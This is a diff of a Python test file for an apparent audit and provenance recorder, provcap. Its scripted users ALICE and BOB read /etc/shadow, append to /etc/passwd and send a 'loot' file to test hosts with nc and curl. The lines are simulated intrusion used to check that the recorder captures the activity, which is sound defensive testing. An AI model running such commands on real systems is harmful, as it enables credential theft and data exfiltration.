@@ -6,11 +6,13 @@ import os
 import re
 from collections import Counter, defaultdict
 
-from journal import provcap, record
+from journal import Journal, provcap, record
 from machine import PACKAGES
 
+# The numbers of these system calls on x86-64.
+EXECS, OPENS = ("59", "322"), ("2", "85", "257", "437")
 ALICE = """
-    touch /tmp/alice-is-in; until [ -e /tmp/bob-is-in ]; do sleep 1; done
+    trap "touch /tmp/alice-is-done" EXIT; until [ -e /tmp/bob-is-in ]; do sleep 1; done
     sudo useradd -u 2003 mallory
     sudo su bob -c 'cd /var; id'
     sudo su mallory -c '/usr/bin/true mallory'; sudo usermod -l trudy mallory
@@ -18,14 +20,13 @@ ALICE = """
     TERM=xterm tmux new-session -d 'sleep 1; sudo touch /etc/from-tmux'
     until [ -e /etc/from-tmux ]; do sleep 1; done
     echo loot >loot; busybox nc "$(getent ahostsv4 other.test | cut -c-9 | uniq)" 9 || true
-    curl -s -u alice:hunter2 telnet://shop.test:8080 <loot || true
-    touch /tmp/alice-is-done
+    curl -s -m 30 -u alice:hunter2 telnet://shop.test:8080 <loot || true
 """
 BOB = """
     touch /tmp/bob-is-in
     cat /etc/shadow || ls /root || cat /root/.profile || true
     sudo -n true || sh -c 'echo >>/etc/passwd' || true
-    echo order >order; curl -s telnet://other.test:8080 <order || true
+    echo order >order; curl -s -m 30 telnet://other.test:8080 <order || true
     until [ -e /tmp/alice-is-done ]; do sleep 1; done
 """
 
@@ -132,7 +133,7 @@ def check_witness(journal, report):
     events = audit_events(journal)
     calls = [((e["pid"], e["auid"], e["ses"], e["ppid"]), e) for e in events]
     execs = Counter((*process, e["cwd"], e["tty"]) for process, e in calls
-                    if e["syscall"] in ("59", "322") and e["success"] == "yes")
+                    if e["syscall"] in EXECS and e["success"] == "yes")
     marks = [journal.one("process.exec", argv=["/usr/bin/true", mark])["seq"]
              for mark in ("begin", "end")]
     ours = {(*who(r), r["cwd"], r.get("tty", "(none)").replace("/", "")): r["seq"]
@@ -141,7 +142,7 @@ def check_witness(journal, report):
     assert {key for key, seq in ours.items() if marks[0] <= seq <= marks[1]} <= set(execs)
 
     refused = Counter((*process, os.path.realpath(os.path.join(e["cwd"], e["name"])))
-                      for process, e in calls if e["syscall"] not in ("59", "322", "44"))
+                      for process, e in calls if e["syscall"] in OPENS and e["exit"] == "-13")
     denied = Counter()
     for each in journal.find("access.denied", operation="open"):
         denied[(*who(each), each["file"]["path"])] += each["count"]
@@ -160,7 +161,7 @@ def test_server_with_two_people(own_guest, report):
         f"cat >{name} <<'END'\n{script}\nEND\n" for name, script in [
             ("alice", ALICE), ("bob", BOB)]) + """
         add_programs; add_people; start_sshd; start_dnsmasq
-    """, seconds=1200, expected_log="overlayfs: |kmem.limit_in_bytes|memfd_create|audit|bridge")
+    """, seconds=400, expected_log="overlayfs: |kmem.limit_in_bytes|memfd_create|audit|bridge")
     alice, bob = check_sessions(journal)
     check_commands(journal, alice, bob)
     check_changes_and_denials(journal, bob)
@@ -189,3 +190,16 @@ def test_session_that_began_before_recording_and_units(guest):
     assert "start" not in session and session["first_seen"] < session["end"]
     assert journal.one("process.exec", argv=["id"])["process"]["unit"] == "web.service"
     assert "/usr/bin/true" in journal.forward(f"session:{session['session']}")
+
+
+def test_secrets_are_never_stored_with_redact_and_the_services_journal_is_the_default(guest):
+    journal = Journal(guest.run("""
+        load; provcap record -q --redact -o /var/lib/provcap -- sh -c 'cp /bin/true "$0"; "$0" $1
+            ' ./tool --token=hunter2
+        provcap export --type process.exec --process tool >export; grep -q 'token=.redacted' export
+        hash=$(sha256sum tool | cut -c-64); provcap ps tool | grep -q '[*] .*/tool'
+        provcap trace --backward sha256:$hash | grep -q 'written by /usr/bin/cp'
+        mv /var/lib/provcap "$OUT/journal"
+    """))
+    assert journal.one("process.exec", argv=["./tool", "--token=[redacted]"])
+    assert "hunter2" not in json.dumps(journal.records)
